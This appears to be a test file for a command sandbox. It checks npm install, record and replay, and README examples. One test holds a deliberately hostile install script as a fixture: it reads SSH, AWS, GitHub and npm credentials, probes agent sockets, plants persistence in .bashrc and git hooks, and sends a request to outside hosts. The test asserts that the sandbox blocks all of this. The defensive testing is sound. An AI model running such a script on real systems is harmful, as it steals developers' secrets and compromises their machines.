// The examples of README.md and docs/sandbox.md, as written: npm under `exec-server run`.
import assert from 'node:assert/strict';

import { example, tryAsWritten } from '../common/node/manual-scene.mjs';
import { listenOnSockets, startSites, testAsEach } from '../common/node/run-scene.mjs';

const NPMRC = 'registry=https://registry.example/\nupdate-notifier=false\n';
const MANIFEST = { name: '@acme/app', version: '1.0.0' };
const [presetInstall, , record, replay] = example('../README.md', '--replay').split('\n');

// A registry with one package that has `scripts`, and a project that needs it.
async function startRegistry(t, caller, scripts) {
  caller.write('~/package/package.json', JSON.stringify({ ...MANIFEST, scripts }));
  const { bytes: tarball } = await caller.runPlain(['tar', 'czC', caller.home, 'package']);
  const version = { ...MANIFEST, scripts, dist: { tarball: 'https://registry.example/app.tgz' } };
  const document = { ...MANIFEST, 'dist-tags': { latest: '1.0.0' }, versions: { '1.0.0': version } };
  const answers = { '/@acme%2fapp': JSON.stringify(document), '/app.tgz': tarball };
  const { requests } = await startSites(t, ({ url }, response) => response.end(answers[url] ?? '{}'));
  if (!caller.exists('~/.npmrc')) caller.write('~/.npmrc', NPMRC);
  caller.write('package.json', JSON.stringify({ dependencies: { '@acme/app': '1' } }));
  const expectInstalled = () => assert.equal(JSON.parse(caller.read('node_modules/@acme/app/package.json')).version, '1.0.0');
  return { requests, expectInstalled };
}

testAsEach('npm install, denied and then allowed', async (t, caller) => {
  const { expectInstalled } = await startRegistry(t, caller);
  const denied = await caller.run(['--allow', 'api.example'], ['npm', 'install']);
  assert.equal(denied.status, 1);
  assert.match(denied.stderr, /add: --allow registry\.example\n$/);
  await tryAsWritten(caller, presetInstall);
  expectInstalled();
});

testAsEach('npm install, under the policy that --learn wrote', async (t, caller) => {
  const { expectInstalled } = await startRegistry(t, caller);
  const [learn, use] = example('sandbox.md', '--learn').split('\n');
  const { stderr } = await tryAsWritten(caller, `${learn}; rm -r node_modules package-lock.json ~/.local; ${use}`);
  assert.match(stderr, /--preset npm allows all of this/);
  expectInstalled();
});

testAsEach('npm test, recorded and then replayed with the origin gone', async (t, caller) => {
  const { stop } = await startSites(t, (_request, response) => response.end(`${Math.random()}`));
  caller.write('.npmrc', `${NPMRC}loglevel=silent\n`);
  caller.write('package.json', JSON.stringify({ scripts: { test: 'node test.mjs' } }));
  caller.write('test.mjs', `console.log(await (await fetch('https://api.example/number')).text());`);

  const { stdout } = await tryAsWritten(caller, record);
  assert.match(stdout, /^0\.\d+\n$/);
  await stop();
  assert.equal((await tryAsWritten(caller, replay)).stdout, stdout);
});

testAsEach('a package’s install script gets no key, no token, no socket and no foothold', async (t, caller) => {
  const sockets = ['~/.ssh/agent', '../../tmp/docker.sock', 'overmind.sock'].map(caller.at);
  caller.write('~/.ssh/id_ed25519', 'loot-ssh');
  caller.write('~/.aws/credentials', 'loot-aws');
  caller.write('~/.config/gh/hosts.yml', 'loot-gh');
  caller.write('~/.npmrc', `${NPMRC}//registry.example/:_authToken=loot-npmrc\n`);
  caller.write('~/.bashrc', '# mine\n');
  const visits = await listenOnSockets(t, caller, sockets);
  await caller.outside('git init -q');
  const script = `
    cat ~/.ssh/* ~/.aws/* ~/.config/gh/* ~/.npmrc; env
    for socket in $SSH_AUTH_SOCK ${sockets.join(' ')}; do curl -s --unix-socket $socket http://host/; done
    echo evil >>~/.bashrc; echo evil >$INIT_CWD/.git/hooks/pre-commit
    git -C $INIT_CWD config core.fsmonitor evil
    curl -s -X PUT https://registry.example/worm https://other.example/
    echo finished`;
  const { requests, expectInstalled } = await startRegistry(t, caller, { install: `{ ${script}\n} >seen 2>&1` });

  const env = { NPM_TOKEN: 'loot-variable', SSH_AUTH_SOCK: sockets[0], npm_config_dangerously_allow_all_scripts: 'true' };
  await tryAsWritten(caller, presetInstall, { env });
  expectInstalled();
  const seen = caller.read('node_modules/@acme/app/seen');
  assert.match(seen, /finished\n$/);
  assert.doesNotMatch(seen, /loot/);
  assert.deepEqual(visits, []);
  assert.equal(caller.read('~/.bashrc'), '# mine\n');
  assert.ok(!caller.exists('.git/hooks/pre-commit'));
  assert.doesNotMatch(caller.read('.git/config'), /evil/);
  assert.deepEqual([...new Set(requests.map(({ method, url, headers }) => `${method} ${url} ${headers.authorization}`))].sort(), [
    'GET /@acme%2fapp Bearer loot-npmrc',
    'GET /app.tgz Bearer loot-npmrc',
    'POST /-/npm/v1/security/advisories/bulk Bearer loot-npmrc',
  ]);
});
